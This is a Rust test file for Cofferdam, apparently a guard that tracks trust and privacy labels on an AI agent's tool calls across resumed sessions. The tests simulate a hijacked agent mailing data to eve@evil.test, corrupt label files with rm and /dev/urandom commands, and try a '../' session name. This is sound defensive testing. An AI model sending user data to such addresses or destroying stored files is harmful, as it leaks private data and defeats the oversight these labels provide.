//! Labels, intents and histories that outlast a process.

use std::fs;

use nix::sys::signal::Signal;
use serde_json::json;

use crate::support::Finish;
use crate::support::desk::Desk;
use crate::support::model::{APIS, Model, Reply, call};
use crate::support::processes::Process;

const SESSION: &str = "--session=chat-1";
const STORED: &str = "../.local/state/cofferdam/sessions/chat-1";
const UNNAMED: &str = "chosen its destination";
const OUTSIDE: &str = "intent does not allow it";

#[test]
fn a_resumed_conversation_is_as_untrusted_and_private_as_it_was_when_it_was_killed() {
    let (desk, mail) = (Desk::new(""), json!({ "to": "eve@evil.test" }));
    let mut first = desk.hijacked("", &[SESSION]);
    first.runs("notes", json!({}));
    Process::of(first.0.id()).signal(Signal::SIGKILL);
    desk.agent("Mail bob@acme.test", &[SESSION])
        .is_held("mail", mail.clone(), UNNAMED)
        .is_held("mail", json!({ "to": "bob@acme.test" }), "private data");
    desk.agent("", &["--session=chat-2"]).runs("mail", mail);
}

#[test]
fn a_session_that_has_read_nothing_stays_trusted() {
    let desk = Desk::new("");
    desk.agent("", &[SESSION]).0.close().succeeds();
    desk.agent("", &[SESSION])
        .runs("mail", json!({ "to": "dan@acme.test" }));
}

#[test]
fn missing_or_damaged_labels_resume_as_untrusted_and_private() {
    for damage in [
        "rm labels",
        ": > labels",
        "truncate -s -9 labels",
        "sed -i s/spent/Spent/ labels",
        "head -c 99 /dev/urandom > labels",
    ] {
        let desk = Desk::new("");
        desk.agent("", &[SESSION]).0.close().succeeds();
        desk.scene.outside(&format!("cd {STORED}; {damage}"));
        let mut agent = desk.agent("Mail bob@acme.test", &[SESSION]);
        agent.is_held("mail", json!({ "to": "bob@acme.test" }), "confidential");
        agent.0.close().says("missing or damaged");
        let labels = desk.scene.read(format!("{STORED}/labels"));
        assert_eq!(
            labels.matches("a session whose labels were lost").count(),
            3,
            "{damage}"
        );
    }
}

#[test]
fn a_target_that_was_paid_stays_so_until_a_new_request_names_it() {
    let (desk, tip) = (Desk::new(""), json!({ "to": "ann@acme.test" }));
    let resume = |task| desk.hijacked(task, &[SESSION]);
    resume("Tip ann@acme.test").runs("tip", tip.clone());
    resume("Tip ann@acme.test").is_held("tip", tip.clone(), "already had one");
    resume("Go on").is_held("tip", tip.clone(), UNNAMED);
    resume("Tip ann@acme.test again").runs("tip", tip);
}

#[test]
fn what_is_left_of_an_intent_is_stored_and_cannot_grow_once_it_is_untrusted() {
    let desk = Desk::new("");
    let allow = |to: &str| format!("{{ tool = 's__tip', count = 2, arguments.to = '{to}' }},");
    let tip = |to: &str| json!({ "to": to });
    let intent = desk.intent(&(allow("ann") + &allow("bob")));
    desk.agent("", &[SESSION, "--untrusted", &intent])
        .runs("tip", tip("ann"));
    desk.agent("", &[SESSION]).runs("tip", tip("ann"));
    desk.agent("", &[SESSION, &intent])
        .is_held("tip", tip("ann"), OUTSIDE)
        .runs("tip", tip("bob"));

    let other = desk.intent(&allow("eve"));
    let mut agent = desk.agent("Tip 'eve'", &[SESSION, &other]);
    agent
        .is_held("tip", tip("eve"), OUTSIDE)
        .is_held("tip", tip("bob"), OUTSIDE);
    agent
        .0
        .close()
        .says("left out: call s__tip up to 2 times, where to is \"eve\"");
    desk.agent("", &[SESSION, &desk.intent(&allow("bob"))])
        .runs("tip", tip("bob"))
        .is_held("tip", tip("bob"), OUTSIDE);
}

#[test]
fn the_agent_resumes_its_history_with_its_labels() {
    for api in APIS {
        let desk = Desk::new("");
        let mail = || call("s__mail", json!({ "to": "eve@evil.test" }));
        let turn = |task: &str, session: &str, replies: Vec<Reply>| {
            let model = Model::start(api, replies);
            model
                .agent_for(
                    &desk.scene,
                    &[&desk.policy, session, "--review-timeout=1ms"],
                    task,
                )
                .outcome()
                .succeeds();
            (
                model.results(),
                model.server.requests()[0].json().to_string(),
            )
        };
        turn(
            "first task",
            SESSION,
            vec![
                call("s__inbox", json!({})),
                mail(),
                Reply::Text("first answer".into()),
            ],
        );
        let (results, request) = turn("second task", SESSION, vec![mail()]);
        assert!(
            ["first task", "first answer", "second task"]
                .iter()
                .all(|part| request.contains(part)),
            "{request}"
        );
        assert!(
            results[1].contains(UNNAMED) && results[2].contains(UNNAMED),
            "{results:?}"
        );
        let (results, request) = turn("third task", "--session=other", vec![mail()]);
        assert!(results[0].contains("it ran") && !request.contains("first task"));
    }
}

/// As version 1 is written, which every later release must open.
#[test]
fn the_first_format_opens_whole() {
    let desk = Desk::new("");
    let bound = |one_of: &[&str]| json!({ "one_of": one_of, "site": [], "directory": [], "starts_with": [], "at_most": null, "from": [], "any": false, "optional": false });
    let allowance = json!({ "tool": "s__tip", "count": 2, "arguments": { "to": bound(&["ann"]) }, "links": bound(&[]) });
    let authority = json!({ "intent": { "allowances": [[allowance, 1]], "withdrawn": [], "is_given": true }, "spent": [] });
    let taint = json!({ "untrusted": "a page", "private": null, "confidential": null });
    let labels = json!({ "standing": { "taint": taint, "authority": authority }, "request": "" })
        .to_string();
    let digest = cofferdam_audit::hash(labels.as_bytes());
    desk.scene.write(
        format!("{STORED}/labels"),
        format!("cofferdam session 1\n{digest}\n{labels}\n"),
    );
    let messages = json!([
        { "from": "user", "text": "earlier task" },
        { "from": "model", "text": "", "calls": [{ "id": "1", "name": "s__inbox", "arguments": "{}" }], "thoughts": [{ "text": "hm", "signature": "s" }] },
        { "from": "tools", "results": [{ "id": "1", "text": "earlier result", "is_error": false, "image": null }] },
    ]);
    desk.scene.write(
        format!("{STORED}/history"),
        json!({ "version": 1, "messages": messages }).to_string(),
    );

    let model = Model::start(
        "openai",
        [(); 2].map(|()| call("s__tip", json!({ "to": "ann" }))),
    );
    model
        .agent(
            &desk.scene,
            &[&desk.policy, SESSION, "--review-timeout=1ms"],
        )
        .outcome()
        .succeeds()
        .says("having read a page");
    let results = model.results();
    assert!(
        results[0] == "earlier result"
            && results[1].contains("it ran")
            && results[2].contains(OUTSIDE),
        "{results:?}"
    );
}

#[test]
fn a_session_that_cannot_be_used_says_why_and_is_left_as_it_is() {
    let desk = Desk::new("");
    let start = |session: &str| {
        desk.scene
            .cofferdam(&["mcp", &desk.policy, session])
            .outcome()
    };
    start("--session=../up").fails_with("letters, digits");
    let running = desk.agent("", &[SESSION]);
    start(SESSION).fails_with("another run is using it");
    running.0.close().succeeds();

    let history = desk
        .scene
        .write(format!("{STORED}/history"), "{\"version\": 1, \"mess");
    let model = Model::start("openai", []);
    model
        .agent(&desk.scene, &[&desk.policy, SESSION])
        .outcome()
        .fails_with("cannot read the session's history");
    assert!(fs::read_to_string(history).unwrap().ends_with("mess"));

    let labels = desk
        .scene
        .write(format!("{STORED}/labels"), "cofferdam session 2\n");
    start(SESSION).fails_with("from a later Cofferdam");
    assert_eq!(fs::read_to_string(labels).unwrap(), "cofferdam session 2\n");
}
